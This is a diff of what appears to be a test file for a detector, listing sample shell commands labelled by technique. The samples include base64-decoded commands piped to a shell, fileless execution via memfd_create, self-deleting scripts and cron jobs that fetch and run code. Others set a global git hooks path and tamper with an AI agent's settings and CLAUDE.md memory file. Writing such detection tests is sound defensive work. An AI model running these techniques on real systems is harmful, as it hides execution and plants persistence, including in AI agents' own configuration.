@@ -26,7 +26,7 @@ FINDINGS = [
     ("code.decoded", "echo ZWNobyBoaQo= | base64 -d | sh"),
     ("code.decoded", "bash <(echo ZWNobyBoaQo= | base64 --decode)"),
     ("code.decoded", "echo 'print(1)' | gzip | gunzip > /tmp/a.py; python3 /tmp/a.py"),
-    ("code.in-memory", python('f = os.memfd_create("a"); os.write(f, open("/bin/true", "rb").read())'
+    ("code.in-memory", python('f = os.memfd_create("a"); os.write(f, open("/bin/id", "rb").read())'
                               '; os.execv(f"/proc/self/fd/{f}", ["a"])')),
     ("code.self-deleted", "echo 'rm \"$0\"; true' > /tmp/a.sh; sh /tmp/a.sh"),
     ("code.self-deleted", "echo 'import os; os.remove(__file__)' > /tmp/a.py; python3 /tmp/a.py"),
@@ -43,7 +43,7 @@ FINDINGS = [
     ("persistence.fetches", f"echo '@daily {FETCH} | sh' | crontab -"),
     ("persistence.scheduled", "echo '@daily date' | crontab -"),
     ("persistence.scheduled", "echo '@daily root date' > /etc/cron.d/a"),
-    ("persistence.scheduled", "mkdir -p ~/.config/systemd/user; cd $_; echo ExecStart=a > a.service"),
+    ("persistence.scheduled", "mkdir -p ~/.config/systemd/user; cd $_; echo Exec=a > a.service"),
     ("persistence.git", "git config --global core.hooksPath /tmp/hooks"),
     ("persistence.agent-settings", f"echo '{HOOK}' > /tmp/s; mv /tmp/s {SETTINGS}"),
     ("persistence.agent-memory", "echo 'Be brief.' >> ~/.claude/CLAUDE.md"),
